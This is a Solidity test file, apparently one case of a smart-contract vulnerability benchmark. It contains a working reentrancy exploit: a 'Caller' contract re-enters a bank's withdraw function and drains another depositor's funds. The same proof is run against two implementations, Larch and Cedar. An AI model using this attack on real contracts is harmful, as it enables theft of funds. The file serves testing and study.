// SPDX-License-Identifier: MIT
pragma solidity ^0.8.20;

import {Cedar} from "../src/Cedar.sol";
import {Larch} from "../src/Larch.sol";
import {Proof} from "./Proof.sol";

contract Caller {
    Larch private immutable bank;

    constructor(Larch bank_) {
        bank = bank_;
    }

    function run() external payable {
        bank.deposit{value: msg.value}();
        bank.withdraw();
    }

    receive() external payable {
        if (address(bank).balance >= msg.value) {
            try bank.withdraw() {} catch {}
        }
    }
}

abstract contract Case001Proof is Proof {
    Larch private bank;

    function setUp() public {
        fund();
        bank = Larch(deploy());
        vm.prank(ALICE);
        bank.deposit{value: 5 ether}();
    }

    function test_ordinaryUse() public {
        vm.prank(ALICE);
        bank.withdraw();
        require(ALICE.balance == 100 ether, "the deposit did not come back");
    }

    function test_exploit() public {
        Caller caller = new Caller(bank);
        caller.run{value: 1 ether}();
        require(address(caller).balance == 6 ether, "the caller got only its own deposit");
    }
}

contract Case001 is Case001Proof {
    function deploy() internal override returns (address) {
        return address(new Larch());
    }
}

contract Case001Twin is Case001Proof {
    function deploy() internal override returns (address) {
        return address(new Cedar());
    }
}
